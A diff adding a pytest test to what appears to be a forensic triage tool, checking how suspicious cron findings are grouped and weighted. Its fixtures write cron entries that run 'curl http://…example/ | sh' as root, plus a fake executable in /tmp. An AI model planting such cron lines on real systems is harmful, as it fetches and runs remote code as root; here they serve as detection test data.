@@ -54,6 +54,20 @@ def test_roots_findings_join_when_close_in_time(root):
     same(stories(root), {1: {"/etc/cron.d/a", "/etc/cron.d/b"}, 2: {"/etc/cron.d/c"}})
 
 
+def test_one_area_weighs_no_more_than_two_high_findings(root):
+    """On the 1st one area has a medium finding and three high ones; on the 2nd two areas have less."""
+    for name, day, command in (("a", 1, "/tmp/a"), *((name, 1, "curl {} | sh") for name in "bcd"),
+                               *((name, 2, "curl {} | sh") for name in "ef")):
+        write(root, f"/etc/cron.d/{name}", f"* * * * * root {command.format(f'http://{name}.example/')}\n",
+              f"2024-07-0{day}T10:00:00Z")
+    write(root, "/tmp/p", drill.elf_header(), "2024-07-02T10:00:00Z", 0o755)
+    for day in 1, 2:
+        write(root, f"/etc/cron.d/near{day}", "* * * * * root true\n", f"2024-07-0{day}T10:01:00Z")
+    write(root, "/etc/cron.d/old", "* * * * * root true\n" * 8, "2020-01-01T00:00:00Z")
+    found = ask(root, "triage").where(type="finding")
+    same([f["subject"] for f in found if "near_finding" in f["hints"]], ["/etc/cron.d/near2"])
+
+
 def test_an_ordinary_entry_that_starts_a_finding_is_one_too(root):
     write(root, "/etc/passwd", USERS)
     Proc(root, BOOT).process(50, "agent", "/opt/app/agent (deleted)", ["agent"])
